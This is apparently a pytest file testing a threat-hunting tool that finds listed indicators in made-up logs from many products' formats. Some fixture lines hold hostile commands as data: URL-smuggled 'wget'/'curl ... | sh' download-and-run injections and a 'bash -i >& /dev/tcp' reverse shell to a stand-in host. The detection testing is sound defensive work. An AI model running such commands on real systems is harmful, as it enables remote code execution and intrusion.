"""The kinds of record that real products write, each in several products' ways. Every line here is made up."""

import base64
import hashlib
import json
from typing import NamedTuple

import pytest

from tests.hunt.conftest import hunt_files
from tests.hunt.listed import LONE_MD5, OTHER_PORT, PAGE, URL
from tests.lake import Lake, ago, indicator

FILE = "http://parts.example/app/update.apk"
QUERY = "http://parts.example/get?id=5&u=9"
PORTED, UNPORTED = "http://both.example:8443/x", "http://both.example/x"
FTP = "ftp://parts.example/pub/a.exe"
STARRED = "https://parts.example/a*b?to=a%20b+c"
NAME, ZIP, ADDRESS, VERSION, WILDCARD = "bad.example", "report-q4.zip", "192.0.2.7", "131.0.0.0", "*.wild.example"
ROOT = "http://198.51.100.9/"
EMPTY_FILE = [hashlib.new(kind).hexdigest() for kind in ("md5", "sha1", "sha256")]
LISTED = [FILE, QUERY, PORTED, UNPORTED, FTP, STARRED, NAME, ZIP, ADDRESS, VERSION, WILDCARD, ROOT, *EMPTY_FILE]
LISTED += [URL, PAGE, OTHER_PORT, LONE_MD5]

NAIVE = "2025-12-20T08:15:02"
UTC = NAIVE + "+00:00"
PC = "10.4.0.2"
APACHE = f"{PC} - pat [20/Dec/2025:09:15:02 +0100]"


class Case(NamedTuple):
    log: object
    hits: list
    """Values, or values with their grade if that is not exact."""


def mail(encoding, body):
    part = f"Content-Type: text/html; charset=utf-8\nContent-Transfer-Encoding: {encoding}\n\n{body}"
    return f'From: a@ok.example\nMIME-Version: 1.0\nContent-Type: multipart/mixed; boundary="b"\n\n--b\n{part}\n--b--\n'


JOINED = [
    Case({"EdgeRequestName": "parts.example", "Where": "/app/update.apk"}, [FILE]),
    Case({"a": {"b": "parts.example"}, "c": {"d": ["/app/update.apk"]}}, [FILE]),
    Case({"uri": "/app/update.apk", "headers": [{"name": "Host", "value": "parts.example"}]}, [FILE]),
    Case({"uri": "/app/update.apk", "headers": [{"Host": "parts.example"}]}, [FILE]),
    Case({"host": "parts.example", "path": "app/update.apk"}, [FILE]),
    Case({"url": "https://parts.example", "path": "/app/update.apk"}, [FILE]),
    Case({"payload": "GET /app/update.apk HTTP/1.1\r\nHost: parts.example\r\n\r\n"}, [FILE]),
    Case(f'parts.example:443 {APACHE} "GET /app/update.apk HTTP/1.1" 200 5 "-" "curl/8.5.0"', [FILE]),
    Case('type="utm",hostname="parts.example",url="/app/update.apk",action="pass"', [FILE]),
    Case("LEEF:2.0|A|B|1|2|^|dhost=parts.example^resource=/app/update.apk^sev=3", [FILE]),
    Case('[action:"Accept"; site:"parts.example"; resource:"/app/update.apk"; n:"1"]', [FILE]),
    Case(f"2025-12-20,{PC},parts.example,/app/update.apk,200", [FILE]),
    Case("<r><server>parts.example</server><page>/app/update.apk</page></r>", [FILE]),
    Case(f"<134>proxy1 31 {PC} 200 TCP_MISS 900 GET http parts.example 80 /app/update.apk - pat", [FILE]),
    Case("#Fields: c-ip cs-host cs-uri-path\n10.0.0.1 parts.example /app/update.apk one more", [FILE]),
    Case(f"{PC} GET http parts.example 80 /get ?id=5&u=9 pat", [QUERY]),
    Case(f"{PC} GET parts.example /get id=5&u=9 200", [QUERY]),
    Case({"host": "parts.example", "path": "/get", "query": "id=5&u=9"}, [QUERY]),
    Case({"h": "parts.example", "p": "/get", "tail": "id=5&u=9", "cookie": "a=b"}, [QUERY]),
    Case({"host": "parts.example", "path": "/get", "query": "id=6"}, [(QUERY, "path")]),
    Case({"host": "parts.example", "path": "/app/update.apk", "query": "v=2"}, [(FILE, "path")]),
    Case(f"{PC} GET ftp parts.example 21 /pub/a.exe", [FTP]),
    Case(f"{PC} GET http parts.example 80 /pub/a.exe", []),
    Case({"url": "http://parts.example/get", "tail": "id=5&u=9"}, [QUERY]),
    Case("CEF:0|A|B|1|1|x|0|request=parts.example/get qstr=id\\=5&u\\=9 app=HTTP", [QUERY]),
    Case({"url": "ftp://parts.example/app/update.apk", "status": 226}, []),
    Case(f"parts.example[**]/app/update.apk[**]curl[**]{PC}:5 -> 203.0.113.9:80", [FILE]),
    Case("blocked (parts.example) path (/app/update.apk)", [FILE]),
    Case("status:200\thost:parts.example\turi:/app/update.apk\tsize:5", [FILE]),
    Case(r'Dec 20 08:15:02 h app: {"host":"parts.example","uri":"\/get?id\u003d5\u0026u=9"}', [QUERY]),
    Case({"_raw": "dhost=parts.example request=/app/update.apk"}, [FILE]),
    # Referrers
    Case(f'ok.example {APACHE} "GET /app/update.apk HTTP/1.1" 200 5 "parts.example" "-"', []),
    Case({"payload": "GET /app/update.apk HTTP/1.1\r\nHost: ok.example\r\nReferer: parts.example\r\n"}, []),
    Case({"host": "ok.example", "uri": "/app/update.apk", "referer": "http://parts.example/"}, []),
    Case({"host": "ok.example", "uri": "/app/update.apk", "referer_host": "parts.example"}, []),
    Case({"host": "parts.example", "uri": "/other", "referer_path": "/app/update.apk"}, []),
    Case('host=ok.example uri=/app/update.apk referer_host="parts.example"', []),
    Case(f'ok.example {APACHE} "GET /app/update.apk HTTP/1.1" 200 5 "http://parts.example" "-"', []),
    # Ports
    Case({"host": "both.example", "uri": "/x", "where": 8443}, [PORTED]),
    Case({"url": "http://both.example/x", "dst_port": 8443}, [PORTED]),
    Case(f"{PC} GET http both.example 8443 /x", [PORTED]),
    Case({"host": "both.example", "uri": "/x", "dest_port": 3128}, [UNPORTED]),
    Case({"host": "both.example", "uri": "/x", "src_port": 8443, "bytes": 8443}, [UNPORTED]),
    Case({"host": "both.example:81", "sni": "both.example", "uri": "/x", "dest_port": 8443}, []),
    Case({"url": "http://both.example:81/x"}, []),
    Case({"host": "evil.example", "uri": "/panel"}, []),
    # Front pages
    Case({"vhost": "front.example", "line": "GET / HTTP/1.1"}, [PAGE]),
    Case({"where": "front.example", "line": "GET /other HTTP/1.1"}, []),
    Case({"dst": "198.51.100.9", "url": "/"}, [ROOT]),
    Case({"dst": "198.51.100.9", "hostname": "ok.example", "url": "/"}, []),
    Case('198.51.100.9 - - [20/Dec/2025:09:15:02 +0100] "GET / HTTP/1.1" 200 5', []),
]
UNWRAPPED = [
    Case("CEF:0|A|B|2|1|x|3|request=http://parts.example/get?id\\=5&u\\=9 act=allowed", [QUERY]),
    Case("CEF:0|A|B|2|1|x|3|dhost=parts.example request=/get?id\\=5&u\\=9 act=allowed", [QUERY]),
    Case({"message": "request=http://parts.example/get?id\\=5&u\\=9"}, [QUERY]),
    Case('<Data Name="CommandLine">curl &quot;http://parts.example/get?id=5&amp;u=9&quot;</Data>', [QUERY]),
    Case('<a href="http://parts&#46;example/get?id=5&#x26;u=9">', [QUERY]),
    Case(f"scan: found#011C:\\a.exe#011{LONE_MD5}#012bad.example#015#012192.0.2.7#011x", [ADDRESS, NAME, LONE_MD5]),
    Case(f'{APACHE} "GET /ping?h=;wget%20{FILE}%20-O%20/tmp/a HTTP/1.1" 404 0', [FILE]),
    Case(f'{APACHE} "GET /run?c=curl+{FILE}+-o+x HTTP/1.1" 404 0', [FILE]),
    Case(f'{APACHE} "GET /run?c=cd+/tmp;wget%20parts.example%2Fapp%2Fupdate.apk%3Bsh HTTP/1.1" 404 0', [FILE]),
    Case({"url": f"http://ok.example/run?c=wget${{IFS}}{FILE}${{IFS}}-q"}, [FILE]),
    Case(f'{APACHE} "POST / HTTP/1.1" 404 0 "-" "sh -c \\x22curl \\x22{FILE}\\x22"', [FILE]),
    Case({"url": f"{FILE}%20copy"}, []),
    Case(f'type=EXECVE argc=3 a0="sh" a1="-c" a2={f"curl -s {FILE} | sh".encode().hex().upper()}', [FILE]),
    Case({"proctitle": b"ping\0bad.example".hex().upper()}, [NAME]),
    Case(f"0A1C PACKET 01F2 UDP Rcv {PC} 9c1e Q [0001 D NOERROR] A (3)bad(7)example(0)", [NAME]),
    Case({"QNAME": "(1)a(4)wild(7)example(0)"}, [(WILDCARD, "subdomain")]),
    Case(f"url=https://urldefense.com/v3/__{FILE}__;!!Ab12!Ef34$ user=pat", [FILE]),
    Case("https://urldefense.com/v3/__https:/parts.example/a*b?to=a*20b*c__;KiUr!!Ab12!Ef34$", [STARRED]),
    Case("https://urldefense.proofpoint.com/v2/url?u=http-3A__parts.example_get-3Fid-3D5-26u-3D9&d=Dw&e=", [QUERY]),
    Case("https://urldefense.proofpoint.com/v1/url?u=http://parts.example/app/update.apk&k=a%3D", [FILE]),
    Case("hxxps://parts\\.example/app/update\\.apk", [FILE]),
    Case("hxtp://parts.example/app/update[.]apk and bad [dot] example", [NAME, FILE]),
    Case(mail("quoted-printable", '<a href=3D"http://parts.exa=\nmple/get?id=3D5&amp;u=3D9">é=C3=A9</a>'), [QUERY]),
    Case(mail("base64", base64.encodebytes(f"{'Dear reader, ' * 4}see {FILE}".encode()).decode()), [FILE]),
]
FRONT = [("front.example", "host")]
FALSE_HITS = [
    Case(f'{APACHE} "GET / HTTP/1.1" 200 9 "-" "Mozilla/5.0 (X11) Chrome/{VERSION} OPR/{VERSION}"', []),
    Case({"FileVersion": VERSION, "agent": {"version": VERSION}, "a": f"Lib, Version={VERSION}, x"}, []),
    Case(f"Installed version {VERSION} in C:\\App\\{VERSION}\\a.exe (rv:{VERSION})", []),
    Case(f"CEF:0|Acme|Proxy|{VERSION}|1|x|3|act=allowed", []),
    Case(f"LEEF:1.0|Acme|Proxy|{VERSION}|x|sev=1", []),
    Case({"browser": f"Chrome {VERSION}", "hint": f'"Chromium";v="{VERSION}"', "files": [{"name": ZIP}]}, []),
    Case(f"chrome {ADDRESS}", [ADDRESS]),
    Case("requestMethod=CONNECT request=https://front.example/ status=200", FRONT),
    Case(f"TCP_MISS/200 HIER_DIRECT/{VERSION}", [VERSION]),
    Case(f"Connected to ok.example/{ADDRESS}, then /{VERSION}:443", [VERSION, ADDRESS]),
    Case({"a": f"C:\\Users\\pat\\{ZIP}", "b": f"unzip /home/pat/{ZIP} ./{ZIP}", "c": f"D:\\My Files\\{ZIP}"}, []),
    Case({"FileName": ZIP, "TargetFilename": f"C:\\a\\copy of {ZIP}", "file": {"path": f"/a/{ZIP}"}}, []),
    Case(f'fname={ZIP} path="C:\\\\Temp\\\\{ZIP}" GET /files/{ZIP}', []),
    Case({"query": ZIP}, [ZIP]),
    Case({"a": f"bash -i >& /dev/tcp/{NAME}/4444", "file": f"\\\\{ZIP}\\share\\a.exe"}, [NAME, ZIP]),
    Case({"Hashes": "MD5={},SHA1={},SHA256={}".format(*EMPTY_FILE).upper()}, []),
    Case(f"#Fields: c-ip cs-method cs-host cs-uri-port cs-uri-path\n{PC} CONNECT front.example 443 /", FRONT),
    Case(f"{PC} 200 CONNECT tcp front.example 443 / - pat", FRONT),
    Case({"method": "connect", "url": "https://front.example/"}, FRONT),
    Case({"ActionType": "ConnectionSuccess", "RemoteUrl": "front.example"}, FRONT),
    Case({"RemoteUrl": "https://front.example/"}, [PAGE]),
    Case({"RemoteUrl": "parts.example/app/update.apk"}, [FILE]),
    Case(f"client {PC}#5353 (front.example): query: front.example IN A +", FRONT),
    Case(f"client {PC}#5353: query: k3.j2.wild.example IN A +", [(WILDCARD, "subdomain")]),
    Case("http://www.bad.example/a http://notbad.example/ wild.example.org", [(NAME, "subdomain")]),
]
VISIT = [("parts.example", "host")]
PATHLESS = [
    Case(f"1700000000.000 16 {PC} TCP_TUNNEL/200 0 CONNECT parts.example:443 - HIER_DIRECT/198.51.100.9 -", VISIT),
    Case(f'{APACHE} "CONNECT parts.example:443 HTTP/1.1" 200 5', VISIT),
    Case(f"{PC} 200 CONNECT tcp parts.example 443 / - pat", VISIT),
    Case(f"Dec 20 08:15:02 dnsmasq[1]: query[A] parts.example from {PC}", VISIT),
    Case({"_path": "dns", "query": "Parts.Example.", "answers": ["198.51.100.9"], "source": "/logs/dns.log"}, VISIT),
    Case({"tls": {"sni": "parts.example", "subject": "/CN=x"}, "dest_ip": "203.0.113.1"}, VISIT),
    Case({"process": "/usr/bin/curl", "remote": "parts.example"}, VISIT),
    Case(f'srcip={PC} service="HTTPS" hostname="parts.example" url="/"', VISIT),
    Case(f'1,2025/12/20 08:15:02,THREAT,{PC},203.0.113.9,443,"parts.example/",malware', VISIT),
    Case({"url": "https://parts.example/"}, VISIT),
    Case({"method": "GET", "host": "parts.example", "agent": "curl/8"}, VISIT),
    Case({"RemoteUrl": "parts.example", "Image": "/snap/firefox", "CommandLine": "cmd /c start"}, VISIT),
    Case({"query_name": "parts.example.", "url": "https://console.example/logs/1"}, VISIT),
    Case(f"ACCEPT SRC={PC} DST=198.51.100.9 DPT=80", [("198.51.100.9", "host")]),
    Case(f"1700000000.000 16 {PC} TCP_MISS/200 0 GET http://ok.example/a - HIER_DIRECT/198.51.100.9 -", []),
    Case(f'{APACHE} "GET https://parts.example/ HTTP/1.1" 200 5', []),
    Case({"url": "https://parts.example/other"}, []),
    Case({"url": "http://parts.example/"}, []),
    Case({"url": "https://ok.example/a", "dest_ip": "198.51.100.9"}, []),
    Case({"where": "parts.example", "page": "/other"}, []),
    Case({"method": "CONNECT", "host": "ok.example", "referer": "https://parts.example/"}, []),
    Case("from=<pat@parts.example> size=5", []),
    Case({"query": "www.parts.example"}, []),
]
AFTER_A_SLASH = [
    Case(f"delete job for CHILD_SA ESP/0xc41d07aa/{ADDRESS}", [ADDRESS]),
    Case(f"openvpn[7]: pat/{ADDRESS}:1194 MULTI: Learn", [ADDRESS]),
    Case(f"lease eth0/{ADDRESS} and peer=IKEv2/4/{NAME}", [ADDRESS, NAME]),
    Case(f"SMTP/{NAME}", [NAME]),
    Case(f"Updater/{ADDRESS} /opt/app/{ADDRESS}/bin ok.example/{NAME} Downloads/{ZIP} GET /whois/{NAME}", []),
]
CASES = JOINED + UNWRAPPED + FALSE_HITS + PATHLESS + AFTER_A_SLASH

XML = "<Event xmlns='x'>{0}<System><TimeCreated SystemTime='2025-12-20T08:15:02.0000000Z'/>{0}<Computer>ws7</Computer>"
XML += f"</System>{{0}}<EventData><Data Name='CommandLine'>curl {URL}</Data></EventData>{{0}}</Event>"
EVE = {"event_type": "fileinfo", "src_ip": "203.0.113.1", "src_port": 60001, "dest_ip": PC, "dest_port": 50000}
# What stands beside a listed URL, and the event's time and client.
CONTEXTS = [
    (f'{APACHE} "GET {URL} HTTP/1.1" 200 512', UTC, PC),
    (f'Dec 20 08:15:02 10.9.9.9 nginx: ok.example {APACHE} "GET {URL} HTTP/1.1" 200 512', UTC, PC),
    (f"<134>Dec 20 08:15:02 10.9.9.9 2025-12-20 08:15:02 31 {PC} 200 GET {URL}", NAIVE, PC),
    (f"20-Dec-2025 08:15:02.000 client @0x7f1 {PC}#5353 (a): query: {NAME} IN A + (10.0.0.53)", NAIVE, PC),
    (f"12/20/2025 8:15:02 AM 0A1C PACKET UDP Rcv {PC} 9c1e Q [0001 D NOERROR] A (3)bad(7)example(0)", NAIVE, PC),
    (f"Dec 20 08:15:02 dnsmasq[1]: query[A] {NAME} from {PC}", "Dec 20 08:15:02", PC),
    (f"date=2025-12-20,time=08:15:02,srcip={PC},url={URL} n=1", NAIVE, PC),
    (f'date=2025-12-20 time=09:15:02 tz="+0100" srcip={PC} transip=203.0.113.9 url="{URL}"', UTC, PC),
    (f"CEF:0|A|B|2|1|x|3|rt=Dec 20 2025 08:15:02 GMT dst=10.1.1.1 src={PC} request={URL}", UTC, PC),
    (f"time=Sat Dec 20 08:15:02 2025\tcip={PC}\turl={URL}", NAIVE, PC),
    (f"type=EXECVE msg=audit(1766218502.000:771): a1={URL}", UTC, None),
    (f'1,2025/12/20 08:15:02,THREAT,{PC},203.0.113.9,80,"evil.example/gate.php?id=7",malware', NAIVE, PC),
    (f'"2025-12-20 08:15:02","pat","{PC}","198.51.100.1","Allowed","{NAME}."', NAIVE, PC),
    (f"DstIP: 10.9.9.9, Domain: {NAME}", None, None),
    (f"{NAME} is 10.9.9.9", None, None),
    (f"Built outbound TCP connection 1 for outside:{ADDRESS}/80 ({ADDRESS}/80) to inside:{PC}/1772", None, PC),
    (f"<134>1 1766218502.000000000 gw urls src={PC}:63735 request: GET {URL}", UTC, PC),
    (f"[1766218502] unbound[1:0] info: {PC} {NAME}. A IN", UTC, PC),
    (f'2025:12:20-08:15:02 utm proxy: ip_client="{PC}" url="{URL}"', NAIVE, PC),
    (str({"time": "2025-12-20 08:15:02", "src_ip": PC, "url": URL}), NAIVE, PC),
    ("Dec 20 08:15:02 h suricata: " + json.dumps(EVE | {"ts": UTC, "http": {"url": URL}, "src_port": 80}), UTC, PC),
    ({"Message": f"Connection:\r\nUtcTime: 2025-12-20 08:15:02\r\nSourceIp: {PC}\r\nUser: pat"}, UTC, PC),
    ({"ts": "1.766218502E9", "sip": "203.0.113.9", "cltip": PC}, UTC, PC),
    ({"sip": PC, "dip": "203.0.113.9"}, None, PC),
    (XML.format(""), UTC, "ws7"),
    (XML.format("\n  "), UTC, "ws7"),
    ({"EdgeStartTimestamp": 1766218502000000000, "ClientIP": PC, "OriginIP": "203.0.113.1"}, UTC, PC),
    (
        {"time": 1766218502250, "src_endpoint": {"ip": PC}, "dst_endpoint": {"ip": "10.1.1.1"}},
        NAIVE + ".250000+00:00",
        PC,
    ),
    (
        {"_source": {"@timestamp": "2025-12-20T03:15:02-05:00", "host": {"ip": "10.1.1.1"}, "source": {"ip": PC}}},
        UTC,
        PC,
    ),
    ({"TimeCreated": "/Date(1766218502000)/", "c_ip": f"{PC}:50000"}, UTC, PC),
    ({"time_local": "20/Dec/2025:08:15:02 +0000", "request_time": "0.004", "remote_addr": PC}, UTC, PC),
    ({"Timestamp": "Dec 20, 2025 8:15:02 PM", "RemoteIP": "203.0.113.1", "LocalIP": PC}, "2025-12-20T20:15:02", PC),
    ({"date": "Sat, 20 Dec 2025 08:15:02 GMT", "httpRequest": {"remoteIp": "2001:db8::1"}}, UTC, "2001:db8::1"),
    ({"Records": [{"eventTime": "2025-12-20T08:15:02Z", "sourceIPAddress": PC, "url": URL}]}, UTC, PC),
    (EVE | {"http": {"http_method": "GET"}}, None, PC),
    (EVE | {"direction": "to_server"}, None, "203.0.113.1"),
    ({"time": "2025/12/20 08:15:02", "client": "Mozilla/5.0 (X11)"}, NAIVE, None),
    ({"time": "20.12.2025 08:15", "src_ip": "0.0.0.0"}, "2025-12-20T08:15:00", None),
    ({"time": "20251220T081502Z"}, UTC, None),
    ({"time": "01/02/2026 08:15:02"}, "01/02/2026 08:15:02", None),
    ({"date": "2025-12-20"}, "2025-12-20", None),
    ({"time": "Fri", "date": "99/99/2025 08:15", "ts": "31", "expiry_time": "2030-01-01T00:00:00Z"}, None, None),
    (f"<134>Dec 20 08:15:02 gw CEF:0|A|B|2|7|x|3|dst={ADDRESS} msg=after 0:04:13", "Dec 20 08:15:02", None),
    (f"13 Dec 20 08:15:02 gw dst={ADDRESS}", "Dec 20 08:15:02", None),
    (
        f"Dec 20 08:15:02 gw dst={ADDRESS} seen 2019-03-05 10:15:00 login_time=2019-03-05T10:00:00",
        "Dec 20 08:15:02",
        None,
    ),
    (f"Sat, 20 Dec 25 08:15:02 GMT dst={ADDRESS}", UTC, None),
    (f"2025 Dec 20 08:15:02 switch dst={ADDRESS}", NAIVE, None),
    (f"#Fields: date-time,local-endpoint,remote-endpoint\n{UTC},10.4.0.25:25,{ADDRESS}:50211", UTC, ADDRESS),
    (f"#Fields: date-time,local-endpoint,remote-endpoint\n{UTC},{PC}:50211,{ADDRESS}:25", UTC, PC),
    (f"ESTAB 0 0 10.4.0.25:3389 {ADDRESS}:50211", None, ADDRESS),
    (f"2025-12-20 08:15:02 10.4.0.25 GET /a.aspx - 443 - {ADDRESS} curl/8 - 200 0 0 5", NAIVE, ADDRESS),
    (f"imap-login: Login: user=<pat>, lip=10.4.0.25, rip={ADDRESS}, TLS", None, ADDRESS),
    ({"DeviceName": "mx", "LocalIP": "10.4.0.25", "LocalPort": 22, "RemoteIP": PC, "RemotePort": 50211}, None, PC),
    ({"time": "31", "when": "2025-12-20 08:15:02"}, NAIVE, None),
]


def written(log):
    return json.dumps(log) if isinstance(log, dict) else log


@pytest.fixture(scope="module")
def found(tmp_path_factory):
    """The hits of each log, from one hunt over them all."""
    folder = tmp_path_factory.mktemp("vendors")
    lake = Lake(folder / "lake")
    lake.load(ago(1), list(map(indicator, LISTED)))
    lake.publish_views()
    logs = [case.log for case in CASES] + [context_log(log) for log, _, _ in CONTEXTS]
    paths = {written(log): str(folder / f"{number}.log") for number, log in enumerate(logs)}
    for text, path in paths.items():
        (folder / path).write_text(text, encoding="utf-8")
    hits = hunt_files(lake, list(paths.values())).hits
    return lambda log: [hit for hit in hits if hit["file"] == paths[written(log)]]


def context_log(log):
    return log | {"url": URL} if isinstance(log, dict) and "Records" not in log else log


@pytest.mark.parametrize(("log", "hits"), CASES, ids=[written(case.log)[:60] for case in CASES])
def test_hits(found, log, hits):
    expected = [hit if isinstance(hit, tuple) else (hit, "exact") for hit in hits]
    assert sorted((hit["value"], hit["match"]) for hit in found(log)) == sorted(expected)


@pytest.mark.parametrize(("log", "time", "client"), CONTEXTS, ids=[written(log)[:60] for log, _, _ in CONTEXTS])
def test_time_and_client(found, log, time, client):
    assert [(hit["time"], hit["client"]) for hit in found(context_log(log))] == [(time, client)]


def test_a_hit_in_mail_has_the_line_on_which_it_starts(found):
    assert [found(case.log)[0]["line"] for case in UNWRAPPED[-2:]] == [9, 9]


def test_the_published_cases(lake, shared):
    folders = [shared / "cases", shared / "cases/logs"]
    cases = {
        str(folder / case["file"]): case
        for folder in folders
        for case in json.loads((folder / "cases.json").read_text())
        if case["command"] != "import"
    }
    lake.load(ago(1), [indicator(value) for case in cases.values() for value in case["listed"]])
    lake.publish_views()
    hits = hunt_files(lake, list(cases)).hits
    for path, case in cases.items():
        its, expect = [hit for hit in hits if hit["file"] == path], case["expect"]
        assert not {hit["value"] for hit in its} & set(expect.get("not_match", ())), case["kind"]
        assert sorted(hit["value"] for hit in its if hit["match"] != "host") == sorted(expect.get("match", []))
        for column, key in {"match": "grade", "time": "time", "client": "client"}.items():
            assert all(hit[column] == expect[key] for hit in its if key in expect), case["kind"]
